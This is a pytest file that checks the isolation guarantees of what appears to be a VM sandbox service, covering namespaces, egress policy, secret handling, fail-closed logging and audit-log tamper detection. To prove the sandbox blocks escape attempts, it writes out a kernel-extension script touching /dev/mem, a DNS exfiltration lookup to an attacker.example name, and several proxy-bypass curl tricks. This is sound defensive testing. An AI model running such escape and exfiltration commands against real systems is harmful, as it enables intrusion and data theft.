"""The design's invariants, on real guests. tests/guards/sandboxes.toml switches each one off."""

import base64
import contextlib
import gzip
import json
import mmap
import os
import shlex
import shutil
import signal
import socket
import subprocess
from pathlib import Path

import pytest
from e2b import SandboxException, ServiceBusyException

from casemate.guest.contract import AGENT_PORT, GATEWAY_ADDRESS, GUEST_ADDRESS
from casemate.linux import tools
from casemate.linux.cgroups import Cgroup
from casemate.linux.netns import Namespace
from tests.rigs.host import eventually, proc_status, sh
from tests.rigs.upstream import TcpServer, reply

pytestmark = [pytest.mark.guest, pytest.mark.usefixtures("each_kernel")]

# From a range kept for documents. It exists only in the tests' own namespace.
OUTSIDE = "203.0.113.9"
PROBE = """
import socket, sys
kind, host, port = sys.argv[1:]
if kind == "icmp":
    s = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_ICMP)
    message = bytes([8, 0, 0xF7, 0xFF, 0, 0, 0, 0])
else:
    s = socket.socket(type=socket.SOCK_DGRAM if kind == "udp" else socket.SOCK_STREAM)
    message = b"probe\\r\\n\\r\\n"
s.settimeout(2)
try:
    s.connect((host, int(port)))
    s.send(message)
    print("answer:", s.recv(200))
except OSError as error:
    print("nothing:", error)
"""
# With these calls allowed, the invalid arguments would give other errors.
EXTEND_KERNEL = """
import ctypes, errno, os
libc = ctypes.CDLL(None, use_errno=True)
FINIT_MODULE, KEXEC_FILE_LOAD = 313, 320
os.system("echo 0 > /proc/sys/kernel/modules_disabled")
for number in (FINIT_MODULE, KEXEC_FILE_LOAD):
    libc.syscall(number, -1, 0, 0xFFFF, 0, 0xFFFF)
    print(errno.errorcode[ctypes.get_errno()])
print("opened" if libc.open(b"/dev/mem", 0) >= 0 else errno.errorcode[ctypes.get_errno()])
"""


def probe(sandbox, kind, host, port=0):
    result = sh(sandbox, shlex.join(["python3", "-c", PROBE, kind, host, str(port)]), user="root")
    assert result.exit_code == 0, result.stderr
    return result.stdout


@pytest.fixture
def canary():
    """A TCP and a UDP service on every address of the host."""
    tools.run("ip", "address", "replace", f"{OUTSIDE}/32", "dev", "lo")
    with (
        TcpServer(lambda peer: peer.sendall(b"reached"), address="0.0.0.0") as server,
        socket.socket(type=socket.SOCK_DGRAM | socket.SOCK_NONBLOCK) as server.datagrams,
    ):
        server.datagrams.bind(("0.0.0.0", server.port))
        yield server


@contextlib.contextmanager
def mounted(*source, over):
    """Changes what the supervisor sees, since it shares the tests' private mounts."""
    subprocess.run(["mount", *source, over], check=True)
    try:
        yield
    finally:
        subprocess.run(["umount", "--lazy", over], check=True)


@contextlib.contextmanager
def recorder_down(host):
    """The keeper is held still, so that it cannot restart the recorder."""
    keeper, recorder = host.keeper_pid(), host.service_pid("recorder")
    os.kill(keeper, signal.SIGSTOP)
    os.kill(recorder, signal.SIGKILL)
    try:
        yield
    finally:
        os.kill(keeper, signal.SIGCONT)
        eventually(lambda: host.service_pid("recorder") != recorder)


def test_1_each_sandbox_has_its_own_kernel_user_namespace_and_cgroup(host, create):
    first, second = create(), create()
    pids = [host.monitor_pid(sandbox) for sandbox in (first, second)]
    services = {service["uid"] for service in host.status()["services"].values()}
    uids = {int(uid) for pid in pids for uid in proc_status(pid)["Uid"].split()}
    assert len(services) == 4
    assert len(uids) == 2
    assert not uids & services
    for kind in ("net", "pid", "mnt"):
        assert len({Path(f"/proc/{pid}/ns/{kind}").stat().st_ino for pid in (*pids, "self")}) == 3
    assert len({Path(f"/proc/{pid}/cgroup").read_text() for pid in (*pids, "self")}) == 3
    assert sh(first, "uname -r").stdout.strip() != os.uname().release
    sh(first, "echo 1234 > /proc/sys/kernel/pid_max; touch /mark", user="root")
    show = "cat /proc/sys/kernel/pid_max; ls /mark"
    assert sh(first, show).stdout == "1234\n/mark\n"
    assert not {"1234", "/mark"} & set(sh(second, show).stdout.split())


def test_1_the_declared_kernel_runs_and_root_cannot_extend_it(host, sandbox, each_kernel):
    suffix = {"minimal": "-casemate", "debian": "-cloud-amd64"}[each_kernel]
    assert sh(sandbox, "uname -r").stdout.strip().endswith(suffix)
    (record,) = host.records("--sandbox", sandbox.sandbox_id, "--event", "sandbox.create")
    assert (record["kernel"], record.get("declared_kernel")) == (each_kernel, None)
    result = sh(sandbox, shlex.join(["python3", "-c", EXTEND_KERNEL]), user="root")
    expected = {"minimal": "ENOSYS ENOSYS ENOENT", "debian": "EPERM EPERM EPERM"}
    assert result.stdout.split() == expected[each_kernel].split(), result.stderr


def test_1_monitor_is_confined(host, sandbox):
    pid = host.monitor_pid(sandbox)
    status = proc_status(pid)
    assert (status["Seccomp"], status["NoNewPrivs"], int(status["CapEff"], 16)) == ("2", "1", 0)
    root = Path(f"/proc/{pid}/root")
    assert not (root / host.home.relative_to("/")).exists()
    assert not (root / "etc/passwd").exists()


def test_1_monitor_cannot_change_what_clones_share(host, sandbox):
    pid = host.monitor_pid(sandbox)
    (memory, *_) = (
        mapping
        for mapping in Path(f"/proc/{pid}/map_files").iterdir()
        if "memory" in mapping.readlink().name
    )
    assert memory.stat().st_size == 256 << 20
    refused = pytest.raises(OSError, match=r"not permitted|Read-only")
    with refused, memory.open("r+b", buffering=0) as file:
        file.write(b"x")
    for name in ("kernel", "agent", "root"):
        assert os.statvfs(f"/proc/{pid}/root/vm/{name}").f_flag & os.ST_RDONLY


def test_1_sandbox_reaches_no_neighbour_and_no_host_service(host, create, canary):
    attacker, neighbour = create(), create()
    neighbour.commands.run("python3 -m http.server 8000", background=True)
    eventually(lambda: "answer" in probe(neighbour, "tcp", GUEST_ADDRESS, 8000))
    assert "nothing" in probe(attacker, "tcp", GUEST_ADDRESS, 8000)
    for address in (GATEWAY_ADDRESS, OUTSIDE):
        assert "reached" not in probe(attacker, "tcp", address, canary.port)
        api = sh(attacker, f"curl -si http://{address}:{host.config.api_port}/status").stdout
        assert "401" not in api.partition("\n")[0]
    assert canary.connections == 0
    namespace = Namespace.of_process(host.monitor_pid(attacker))
    with contextlib.closing(namespace), namespace.entered():
        links = json.loads(tools.run("ip", "-j", "link", "show", "up"))
        routes = json.loads(tools.run("ip", "-j", "route"))
    assert [link["ifname"] for link in links if link] == ["tap0"]
    assert [route["dst"] for route in routes] == ["192.0.0.0/30"]


def test_1_services_cannot_read_each_others_state(host):
    for name in ("api", "broker", "recorder"):
        pid = host.service_pid(name)
        state = Path(f"/proc/{pid}/root", host.layout.state(name).relative_to("/")).parent
        assert [path.name for path in state.iterdir()] == [name]
        status = proc_status(pid)
        assert set(status["Uid"].split()) == {str(host.config.users[name])}
        assert int(status["CapEff"], 16) == int(status["CapBnd"], 16) == 0


def test_2_root_reaches_only_what_policy_allows(sandbox, upstream):
    def curl(*arguments):
        command = shlex.join(["curl", "-s", "-w", "\n%{http_code}", *arguments])
        body, _, status = sh(sandbox, command, user="root").stdout.rpartition("\n")
        return status, body

    assert curl("https://api.billing.example/v1/invoices") == ("200", "ok")
    for *arguments, named in (
        ("https://other.billing.example/v1/invoices", "other.billing.example"),
        ("https://api.billing.example/admin", "/admin"),
        ("-XDELETE", "https://api.billing.example/v1/invoices", "DELETE"),
        ("http://api.billing.example/v1/invoices", "api.billing.example"),
    ):
        status, body = curl(*arguments)
        assert (status, named in body) == ("403", True), body
    for arguments in (
        ("--path-as-is", "https://api.billing.example/v1/../admin"),
        ("-H", "Host: other.billing.example", "https://api.billing.example/v1/invoices"),
        (
            "-k",
            "--resolve",
            f"api.billing.example:443:{OUTSIDE}",
            "https://api.billing.example/v1/",
        ),
    ):
        assert curl(*arguments)[0] != "200"
    assert [(seen.method, seen.target) for seen in upstream.requests] == [("GET", "/v1/invoices")]


def test_2_a_bare_address_is_refused_at_connect_time_and_recorded(host, sandbox, canary):
    assert "Connection refused" in probe(sandbox, "tcp", OUTSIDE, canary.port)
    (denial,) = eventually(
        lambda: host.records("--sandbox", sandbox.sandbox_id, "--verdict", "deny")
    )
    assert (denial["address"], denial["port"]) == (OUTSIDE, canary.port)


def test_2_other_protocols_are_dropped_and_counted(host, create, canary):
    sandbox = create("sealed")
    for address in (GATEWAY_ADDRESS, OUTSIDE):
        assert "timed out" in probe(sandbox, "icmp", address)
        assert "timed out" in probe(sandbox, "udp", address, canary.port)
    sh(sandbox, "ip address add 192.0.0.5/29 dev eth0", user="root")
    assert sh(sandbox, f"curl -m2 --interface 192.0.0.5 http://{OUTSIDE}/").exit_code == 28
    with pytest.raises(BlockingIOError):
        canary.datagrams.recv(100)
    sandbox.kill()
    (end,) = host.records("--sandbox", sandbox.sandbox_id, "--event", "sandbox.kill")
    assert end["dropped_packets"] >= 5


def test_2_no_lookup_leaves_the_host(create):
    """Nothing at all moves on the host's only link while the guest looks names up."""
    sandbox = create("sealed")
    with socket.socket(socket.AF_PACKET, socket.SOCK_DGRAM, socket.htons(0x0800)) as tap:
        tap.setsockopt(socket.SOL_SOCKET, socket.SO_RCVBUF, 8 << 20)
        tap.setblocking(False)
        # Put together in the guest, so that the command's own text does not hold the name.
        name = "$(echo stolen)data.attacker.example"
        result = sh(
            sandbox, f"getent ahostsv4 {name} | head -1 | cut -c-7; curl -so- {name} >/tmp/x"
        )
        seen = b""
        with contextlib.suppress(BlockingIOError):
            while True:
                seen += tap.recv(65536)
    assert result.stdout in ("198.18.\n", "198.19.\n")
    assert b"attacker" in seen
    assert b"stolendata" not in seen


def test_2_only_the_host_can_call_the_agent(sandbox):
    request = b'{"op": "list"}'
    frame = b"\0" + len(request).to_bytes(4, "big") + request
    script = (
        f"import socket; s = socket.create_connection(({GUEST_ADDRESS!r}, {AGENT_PORT})); "
        f"print('sent', flush=True); s.send({frame!r}); print(s.recv(999))"
    )
    output = sh(sandbox, shlex.join(["python3", "-c", script])).stdout
    assert "sent" in output
    assert "processes" not in output


def memory_of(pid):
    """Each writable mapping of a process, the guest's memory among them."""
    with Path(f"/proc/{pid}/mem").open("rb", buffering=0) as memory:
        for line in Path(f"/proc/{pid}/maps").read_text().splitlines():
            span, access = line.split()[:2]
            if access.startswith("rw"):
                start, end = (int(edge, 16) for edge in span.split("-"))
                with contextlib.suppress(OSError):
                    yield os.pread(memory.fileno(), end - start, start)


def test_3_secret_is_never_in_guest_memory_disk_or_snapshot(lab, host, sandbox, upstream):
    witness = b"witness-" + os.urandom(8).hex().encode()

    def echo(seen, peer):
        header = seen.header("authorization")
        body, headers = witness + header.encode(), [f"X-Echo: {header}"]
        if "gzip" in (seen.header("accept-encoding") or ""):
            body, headers = gzip.compress(body), [*headers, "Content-Encoding: gzip"]
        peer.sendall(reply(body, headers=headers))

    upstream.routes["/v1/echo"] = echo
    call = 'curl -si -H "Authorization: Bearer $BILLING_TOKEN" https://api.billing.example/v1/echo'
    sh(sandbox, f"({call}; {call} --compressed; env) > saved; sync")
    assert [seen.header("authorization") for seen in upstream.requests] == [
        f"Bearer {lab.secret}"
    ] * 2

    def search(pieces):
        needles = witness, lab.secret.encode(), base64.b64encode(lab.secret.encode())[:40]
        return {needle for piece in pieces for needle in needles if piece.find(needle) >= 0}

    # Finding the witness shows that the search would have found the secret. The mapping of the
    # guest's memory shows the snapshot wherever the guest has not written.
    assert search(memory_of(host.monitor_pid(sandbox))) == {witness}
    with host.disk(sandbox).open("rb") as file:
        assert search([mmap.mmap(file.fileno(), 0, prot=mmap.PROT_READ)]) == {witness}
    stored = [*host.policies.rglob("*"), *host.home.rglob("*")]
    assert not search(
        path.read_bytes() for path in stored if path.is_file() and "machines" not in path.parts
    )


def assert_nothing_starts(host, create, cause):
    with pytest.raises(ServiceBusyException, match=cause):
        create(retries=0)
    assert not [name for name in Cgroup(host.config.cgroup).children() if "template" not in name]


def test_4_no_rule_set_no_sandbox(host, create):
    with mounted("--bind", shutil.which("false"), over=tools.find("nft")):
        assert_nothing_starts(host, create, "nft failed")
    assert host.records("--event", "sandbox.fail")[-1]["reason"].startswith("nft failed")
    assert sh(create(), "true").exit_code == 0


def test_4_no_cgroup_controller_no_sandbox(host, create):
    hidden = mounted("-t", "tmpfs", "none", over=Cgroup(host.config.cgroup).directories[-1])
    with hidden, pytest.raises(ServiceBusyException, match="cgroup"):
        create(retries=0)
    assert host.status()["sandboxes"] == []
    assert sh(create(), "true").exit_code == 0


def test_4_no_log_no_sandbox(host, create):
    with recorder_down(host):
        assert_nothing_starts(host, create, "recorder")


def test_4_no_log_no_command_and_no_request(host, sandbox, upstream):
    call = "read; curl -s -o /dev/null -w %{http_code} https://api.billing.example/v1/x"
    waiting = sandbox.commands.run(call, background=True, stdin=True, timeout=120)
    with recorder_down(host):
        with pytest.raises(SandboxException, match="recorder"):
            sh(sandbox, "touch /tmp/ran")
        sandbox.commands.send_stdin(waiting.pid, "\n")
        assert waiting.wait().stdout == "503"
    assert upstream.requests == []
    assert sh(sandbox, "test -e /tmp/ran").exit_code == 1


def test_4_kill_goes_ahead_without_the_log_and_is_recorded_later(host, sandbox):
    with recorder_down(host):
        assert sandbox.kill()
        assert not host.cgroup(sandbox).pids()
    eventually(lambda: "sandbox.kill" in host.events(sandbox))


def test_6_log_names_who_did_what_under_which_policy_and_image(host, sandbox, upstream):
    token = "ghp_" + "a1B2" * 9
    sh(sandbox, f"curl 'https://api.billing.example/v1/a?token={token}'; curl https://no.example/")
    sandbox.kill()
    records = host.records("--sandbox", sandbox.sandbox_id)
    assert [(record["event"], record.get("verdict")) for record in records] == [
        ("sandbox.create", None),
        ("command.start", None),
        ("net.request", "allow"),
        ("net.request", "deny"),
        ("command.end", None),
        ("sandbox.kill", None),
    ]
    policy = host.status()["policy"]
    for record in records:
        assert record["actor"].startswith("key:local:")
        assert record["image"].startswith("python@sha256:")
        assert record["policy"] == policy
    assert records[0]["isolation"] == host.status()["isolation"]
    assert token in upstream.requests[0].target
    assert token not in json.dumps(records)


TAMPERING = {
    "changed": lambda lines, at: lines.__setitem__(at, lines[at].replace(b"rm -rf", b"ls -la")),
    "dropped": lambda lines, at: lines.pop(at),
    "reordered": lambda lines, at: lines.insert(at - 1, lines.pop(at)),
    "cut": lambda lines, at: lines.__delitem__(slice(at, None)),
}


@pytest.mark.parametrize("how", TAMPERING)
def test_6_tampering_with_a_real_log_is_detected(host, sandbox, tmp_path, how):
    sh(sandbox, "rm -rf /tmp/evidence")
    sandbox.kill()
    host.cli("audit", "verify")
    log = shutil.copytree(host.layout.log, tmp_path / "log")
    pins = host.home / "audit/lab"
    (key,) = pins.glob("*.p[eu][mb]")
    verify = ["audit", "verify", "--log", str(log), "--key", str(key)]
    if how == "cut":
        verify += ["--checkpoint", str(pins / "checkpoint.json")]
    host.cli(*verify)
    segment = max(log.glob("*.jsonl"))
    lines = segment.read_bytes().splitlines(keepends=True)
    TAMPERING[how](lines, max(n for n, line in enumerate(lines) if b"/tmp/evidence" in line))
    segment.write_bytes(b"".join(lines))
    assert host.cli(*verify, check=False).returncode == 1
